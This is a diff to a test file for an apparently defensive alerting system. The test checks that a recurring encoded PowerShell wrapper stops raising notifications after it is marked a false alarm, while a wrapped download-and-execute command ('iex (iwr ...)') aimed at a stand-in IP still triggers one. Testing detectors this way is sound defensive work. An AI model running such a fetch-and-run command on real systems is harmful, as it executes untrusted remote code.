@@ -247,7 +247,7 @@ def test_an_encoded_wrapper_with_a_new_serial_number_each_day_becomes_routine(si
 
     days = [(wrapper(f"New-Item -Name job-tmp-{17756244 + 9973 * day}"), WEB, day * DAY) for day in range(8)]
     site.judge(site.all(days[:1])[0].incident, "false_alarm")
-    assert not any(each.notified for each in site.all(days[1:]))
+    assert not [each.findings for each in site.all(days[1:]) if each.notified]
     assert site.see(wrapper("iex (iwr http://203.0.113.9/a)"), at=8 * DAY).notified
 
 
